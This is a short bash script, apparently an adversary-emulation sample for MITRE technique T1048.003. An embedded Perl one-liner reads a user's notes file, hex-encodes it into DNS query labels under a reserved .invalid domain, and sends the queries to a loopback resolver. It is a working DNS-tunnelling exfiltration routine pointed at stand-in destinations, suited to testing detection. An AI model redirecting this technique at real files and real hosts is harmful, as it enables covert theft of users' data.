# shellcheck shell=bash
# Sends a private note in the labels of DNS queries (T1048.003).
perl -MSocket -e '
    open(my $in, "<", "$ENV{HOME}/Notes/todo.txt") or exit;
    socket(my $out, PF_INET, SOCK_DGRAM, 0) or exit;
    while (read($in, my $part, 24)) {
        my $name = join "", map { chr(length) . $_ } unpack("H*", $part), "cdn", "invalid";
        send($out, pack("n6", ++$id, 256, 1, 0, 0, 0) . $name . pack("xnn", 1, 1), 0, sockaddr_in(53, INADDR_LOOPBACK));
    }'
